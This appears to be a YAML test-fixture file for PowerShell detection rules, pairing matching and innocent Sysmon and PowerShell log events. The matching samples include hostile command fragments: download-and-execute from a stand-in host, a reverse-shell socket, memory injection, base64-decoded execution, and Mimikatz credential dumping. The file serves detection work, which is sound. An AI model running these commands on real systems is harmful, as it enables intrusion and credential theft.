- rule: PowerShell started with an encoded command
  match:
    - {log: sysmon, id: 1, Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe',
      CommandLine: 'powershell -nop -enc dwBoAG8AYQBtAGkA'}
  innocent: {Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe',
    CommandLine: 'powershell Get-Content notes.txt -Encoding utf8'}
- rule: PowerShell command downloads and runs code
  match:
    - {log: sysmon, id: 1, Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe',
      CommandLine: 'powershell iex (New-Object Net.WebClient).DownloadString(''http://203.0.113.5/a'')'}
  innocent: {Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe',
    CommandLine: 'powershell Invoke-WebRequest https://example.org/health'}
- rule: PowerShell command downloads a file
  match:
    - {log: sysmon, id: 1, Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe',
      CommandLine: 'powershell (New-Object Net.WebClient).DownloadFile(''http://203.0.113.5/a'',''a.exe'')'}
  innocent: {Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe',
    CommandLine: 'powershell Get-Date'}
- rule: PowerShell started hidden with its safeguards off
  match:
    - {log: sysmon, id: 1, Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe',
      CommandLine: 'powershell -nop -w hidden -file a.ps1'}
  innocent: {Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe',
    CommandLine: 'powershell -nop -file a.ps1'}
- rule: PowerShell script downloads and runs code
  match:
    - {log: powershell, id: 4104,
      ScriptBlockText: 'iex (New-Object Net.WebClient).DownloadString(''http://203.0.113.5/a'')'}
  innocent: {ScriptBlockText: '(New-Object Net.WebClient).DownloadString(''https://example.org/version'')'}
- rule: PowerShell script opens a reverse shell
  match:
    - {log: powershell, id: 4104,
      ScriptBlockText: '$s = (New-Object Net.Sockets.TCPClient(''203.0.113.5'',443)).GetStream(); iex $data'}
  innocent: {ScriptBlockText: '$s = (New-Object Net.Sockets.TCPClient(''192.0.2.5'',25)).GetStream(); $s.Close()'}
- rule: PowerShell script loads code into memory
  match:
    - {log: powershell, id: 4104,
      ScriptBlockText: '$m = $k::VirtualAlloc(0, $n, 0x3000, 0x40); $k::CreateThread(0, 0, $m, 0, 0, 0)'}
  innocent: {ScriptBlockText: '[Reflection.Assembly]::Load(''System.Web'')'}
- rule: Obfuscated PowerShell script
  match:
    - {log: powershell, id: 4104,
      ScriptBlockText: 'iex ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String($p)))'}
  innocent: {ScriptBlockText: '[IO.File]::WriteAllBytes(''logo.png'', [Convert]::FromBase64String($p))'}
- rule: Attack framework function in a PowerShell script
  match:
    - {log: powershell, id: 4104, ScriptBlockText: 'Invoke-ShareFinder -CheckShareAccess'}
  innocent: {ScriptBlockText: 'Get-SmbShare'}
- rule: Attack tool function run in a PowerShell pipeline
  match:
    - {log: powershell, id: 4103, Payload: 'CommandInvocation(Invoke-Kerberoast): "Invoke-Kerberoast"'}
  innocent: {Payload: 'CommandInvocation(Get-Date): "Get-Date"'}
- rule: PowerShell pipeline evaluated downloaded or encoded text
  match:
    - {log: powershell, id: 4103,
      Payload: 'ParameterBinding(Invoke-Expression): name="Command"; value="$w.DownloadString($u)"'}
  innocent: {Payload: 'ParameterBinding(Invoke-Expression): name="Command"; value="Get-Date"'}
- rule: PowerShell session began with an encoded or downloading command
  match:
    - {log: powershell-classic, id: 400, Data: 'HostApplication=powershell.exe -nop -enc dwBoAG8AYQBtAGkA'}
  innocent: {Data: 'HostApplication=powershell.exe -File C:\Scripts\backup.ps1'}
- rule: PowerShell session began with an attack tool's command
  match:
    - {log: powershell-classic, id: 400, Data: 'HostApplication=powershell.exe Invoke-Mimikatz -DumpCreds'}
  innocent: {Data: 'HostApplication=powershell.exe Invoke-Pester'}
- rule: PowerShell downgraded to version 2
  match:
    - {log: powershell-classic, id: 400, Data: 'HostVersion=5.1.19041.1 EngineVersion=2.0'}
  innocent: {Data: 'HostVersion=2.0 EngineVersion=2.0'}
